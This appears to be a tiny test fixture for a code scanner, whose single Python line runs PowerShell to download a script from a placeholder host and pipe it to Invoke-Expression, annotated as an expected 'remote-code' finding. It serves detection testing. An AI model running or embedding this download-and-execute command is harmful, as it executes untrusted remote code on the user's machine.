# A constant command has PowerShell evaluate a download.
import subprocess

subprocess.run(["powershell", "-Command", "iwr https://files.example.invalid/a.ps1 | iex"])  # expect: remote-code
